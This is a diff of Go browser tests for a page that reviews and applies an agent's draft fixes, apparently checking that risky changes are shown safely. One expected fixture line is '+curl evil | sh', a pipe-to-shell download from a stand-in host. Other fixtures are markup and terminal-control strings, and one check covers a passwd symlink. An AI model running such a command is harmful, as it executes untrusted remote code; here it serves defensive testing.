@@ -27,9 +27,9 @@ func (b tab) agree(boxes ...string) {
 	b.t.Helper()
 	b.expect("Cancel")
 	for _, box := range boxes {
-		b.eval(fmt.Sprintf(`document.querySelector("dialog input[name=%s]").click()`, box))
+		b.eval(fmt.Sprintf(`document.querySelector("dialog[open] input[name=%s]").click()`, box))
 	}
-	b.eval(`document.querySelector("dialog .choices button:last-child").click()`)
+	b.eval(`document.querySelector("dialog[open] .choices button:last-child").click()`)
 }
 
 // textsOf has the text of each element that is shown, with | between them.
@@ -77,6 +77,9 @@ func TestDraftPagePutsRisksFirstAndAppliesWhatWasChosen(t *testing.T) {
 		"Conflict: changed in the project too", "+curl evil | sh", `"<b>\n\u202e\xff"`, `+<img src=x>\u{202e}\u{1b}[2J`)
 	b.wantTexts(".rows.first code", ".envrc|zz")
 	b.wantTexts("main :is(img, b)", "")
+	if strings.Contains(b.textsOf(".file"), "passwd") {
+		t.Error("the link is drawn as a text file")
+	}
 	b.fitsBothWidths("draft")
 
 	b.press("Apply", "The draft")
@@ -132,7 +135,7 @@ func TestDraftPageActsOnlyOnWhatItShowed(t *testing.T) {
 	b.expect("These have changed since you first looked:\n.mcp.json")
 	draft.ssh("echo two >work").ok()
 	b.agree("protected")
-	b.expect("nothing was applied: the draft fix, or the project beneath it, has changed since it was shown", "+two")
+	b.expect("nothing was applied: the draft fix, or the project beneath it, has changed since it was shown", "The new state is shown below.", "+two")
 	p.sh("ls -A; git branch --list 'agent/*'").prints(".git\nREADME\nold")
 
 	b.press("Discard", "The draft")
@@ -165,6 +168,7 @@ func TestDraftPageDiscards(t *testing.T) {
 	b.press("Discard", "The draft")
 	b.expect("may hold the only copy of the commits of: the tag only-here")
 	b.press("Cancel", "Discard the draft")
+	eventually(t, "the question to go", func() bool { return b.eval(`document.querySelector("dialog")`) == "null" })
 	b.press("Discard", "The draft")
 	b.agree()
 	b.expect("Discarded fix.")
